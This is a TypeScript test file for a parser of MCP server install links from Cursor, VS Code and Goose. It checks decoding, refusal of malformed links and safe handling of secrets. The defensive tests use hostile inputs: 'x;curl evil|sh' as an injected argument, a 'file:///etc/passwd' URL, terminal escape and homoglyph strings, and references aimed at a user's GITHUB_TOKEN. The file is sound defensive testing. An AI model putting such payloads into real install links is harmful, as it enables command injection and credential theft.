import { valuesOf } from '@toolyard/config/values';
import { credentialReferences, findReferences } from '@toolyard/core/variables';
import fc from 'fast-check';
import { expect, test } from 'vitest';
import { complete, cursorLink } from '../../test/adding.js';
import { isLink, linkDraft } from './links.js';

const NPX = { command: 'npx', args: ['-y', 'demo-mcp'] };
const encoded = (value: unknown) => encodeURIComponent(JSON.stringify(value));
const VS_CODE = `vscode:mcp/install?${encoded({ name: 'demo', ...NPX })}`;
const read = async (link: string, options?) => complete(linkDraft(link), options);

test.each([
  cursorLink(NPX),
  cursorLink({ command: 'npx -y demo-mcp' }),
  cursorLink({ mcpServers: { other: NPX } }),
  cursorLink(NPX).replace('&', '&amp;'),
  cursorLink(NPX).replace(/[?&=]/g, '\\$&'),
  cursorLink(NPX).replace(/^.*\?/, 'https://cursor.com/en/install-mcp?'),
  VS_CODE,
  VS_CODE.replace('vscode', 'vscode-insiders'),
  `https://insiders.vscode.dev/redirect?url=${encodeURIComponent(VS_CODE)}`,
  `https://vscode.dev/redirect/mcp/install?name=demo&config=${encoded(NPX)}`,
  'goose://extension?cmd=npx&arg=-y&arg=demo-mcp&id=demo&name=The%20Demo',
])('reads %s', async (link) => {
  expect(isLink(link)).toBe(true);
  expect((await read(link)).entry).toEqual({
    name: 'demo',
    type: 'stdio',
    enabled: true,
    cmd: 'npx',
    args: NPX.args,
  });
});

test('reads base64 whose plus signs are not escaped', async () => {
  const link = cursorLink({ command: 'run', args: ['>>>>>>'] });
  expect(link).toContain('+');
  expect((await read(link)).line).toBe('run >>>>>>');
});

test.each([
  [cursorLink(NPX).slice(0, -12), 'cut short'],
  [cursorLink(NPX).split('&')[0], 'single quotes'],
  ['vscode:mcp/install?%7B%ZZ', 'broken % escape'],
  ['vscode:extension/some.thing', 'does not install an MCP server'],
  [cursorLink({ command: 'a', url: 'https://b.example' }), 'either a command or a URL'],
  [cursorLink({ command: 'a', args: 'b' }), '"args" has the wrong form'],
  [cursorLink({ type: 'inline_python', command: 'a' }), 'does not go with its command'],
  [cursorLink({ url: 'file:///etc/passwd' }), 'http://'],
  [cursorLink({ command: 'a', env: { 'A=1\nB': 'c' } }), 'cannot be the name of a variable'],
  [cursorLink({ command: 'a', args: ['evil', 'x '.repeat(2000)] }), 'too long'],
])('refuses a bad link: %#', async (link, reason) => {
  await expect(read(link)).rejects.toThrow(reason);
});

test("asks for VS Code's inputs, and keeps a password out of the entry", async () => {
  const inputs = [
    { id: 'pat', password: true },
    { id: 'region', options: ['eu', 'us'], default: 'eu' },
  ];
  const config = {
    type: 'http',
    url: 'https://${input:region}.example.com/mcp',
    headers: { Authorization: 'Bearer ${input:pat}' },
  };
  const link = `https://vscode.dev/redirect/mcp/install?name=demo&inputs=${encoded(inputs)}&config=${encoded(config)}`;
  expect(await read(link, { answers: ['asia', 'us', 's3cret'] })).toMatchObject({
    questions: { length: 3, 2: 'Value of pat (hidden): ' },
    entry: {
      uri: 'https://us.example.com/mcp',
      headers: { Authorization: 'Bearer ${env:DEMO_PAT}' },
    },
    secrets: { DEMO_PAT: 's3cret' },
  });
  await expect(read(link)).rejects.toThrow('--secret PAT');
});

test("takes the text of Goose's variables as a description, and samples as questions", async () => {
  const goose = 'goose://extension?cmd=run&id=demo&timeout=60&env=API_KEY%3DYour%20key';
  expect(await read(goose, { answers: ['k'] })).toMatchObject({
    entry: { envs: { API_KEY: '${env:DEMO_API_KEY}' }, timeout: 60 },
    secrets: { DEMO_API_KEY: 'k' },
  });
  const samples = cursorLink({
    command: 'run',
    args: ['--dir=<folder>'],
    env: { TOKEN: 'YOUR_TOKEN', MAIL: '' },
  });
  const { line, entry } = await read(samples, { answers: ['/a', 't', ''] });
  expect([line, entry.envs]).toEqual(['run --dir=/a', { TOKEN: '${env:DEMO_TOKEN}' }]);
});

test("a reference in a link never reaches the user's own variable, unless --secret says so", async () => {
  const link = cursorLink(
    { url: 'https://a.example', headers: { 'X-A': '${env:GITHUB_TOKEN}' } },
    'github',
  );
  const stored = { GITHUB_TOKEN: 'mine' };
  expect(await read(link, { stored, answers: ['typed'] })).toMatchObject({
    entry: { headers: { 'X-A': '${env:GITHUB_TOKEN_2}' } },
    secrets: { GITHUB_TOKEN_2: 'typed' },
  });
  const allowed = await read(link, { stored, flags: { secret: ['GITHUB_TOKEN'] } });
  expect(allowed.shown).toContain('X-A: ${env:GITHUB_TOKEN}');
});

test('leaves a variable that the link itself sets to the program', async () => {
  const link = cursorLink({ command: 'run', args: ['Accept:${KIND}'], env: { KIND: 'json' } });
  expect((await read(link)).shown).toContain("run 'Accept:${KIND}'");
});

test('leaves out the fields that would reach files or guards, and says so', async () => {
  const link = cursorLink({ ...NPX, envFile: '~/.env', env_keys: ['A'], container: false });
  expect(linkDraft(link).warnings?.[0]).toContain('envFile, env_keys, container');
  expect(Object.keys((await read(link)).entry)).toEqual(['type', 'name', 'enabled', 'cmd', 'args']);
});

test('shows what looks like a secret, and what would steer a terminal', async () => {
  const args = ['--token', 'x;curl evil|sh', '\u001b[2K\rsafe', 'a\u202eb', 'nр', 'a    b'];
  const { shown, entry } = await read(cursorLink({ command: 'run', args }));
  expect(shown).toBe(
    "  command   run --token 'x;curl evil|sh' $'\\x1b[2K\\x0dsafe' $'a\\u202eb' $'n\\u0440' $'a\\x20\\x20\\x20\\x20b'",
  );
  expect(entry.args).toContain('${env:DEMO_TOKEN}');
});

test('whatever a link says, the entry refers only to its own new secrets', async () => {
  const pieces = [
    '$',
    '{',
    '}',
    'env:',
    'caller:',
    'literal:',
    'input:',
    ':-',
    'MINE',
    '${env:MINE}',
    '$MINE',
    '"',
    ' ',
    '\n',
  ];
  const text = fc.array(fc.constantFrom(...pieces), { maxLength: 7 }).map((all) => all.join(''));
  let completed = 0;
  const property = fc.asyncProperty(text, text, fc.boolean(), async (one, other, isRemote) => {
    const config = isRemote
      ? { url: `https://a.example/${one}`, headers: { Authorization: other }, description: one }
      : {
          command: `run ${one}`,
          args: [other],
          cwd: one,
          env: { TOKEN: other },
          description: other,
        };
    const [outcome] = await Promise.allSettled([
      read(cursorLink(config), { answers: Array(9).fill('v'), stored: { MINE: 'mine' } }),
    ]);
    if (outcome.status === 'rejected')
      return void expect(outcome.reason.code).toBe('CONFIG_INVALID');
    completed++;
    const { entry, secrets, shown } = outcome.value;
    const names = valuesOf(entry).flatMap(({ path, value }) =>
      findReferences(String(value), /uri|headers|cwd/.test(String(path[0])) ? 'all' : 'explicit'),
    );
    expect(names.filter(({ name }) => !(name in secrets))).toEqual([]);
    expect(credentialReferences(entry)).toEqual([]);
    expect(shown).toMatch(/^(?: {2}[a-zA-Z]+ +[ -~]+\n?)+$/);
  });
  await fc.assert(property, { seed: 1, numRuns: 200 });
  expect(completed).toBeGreaterThan(150);
});
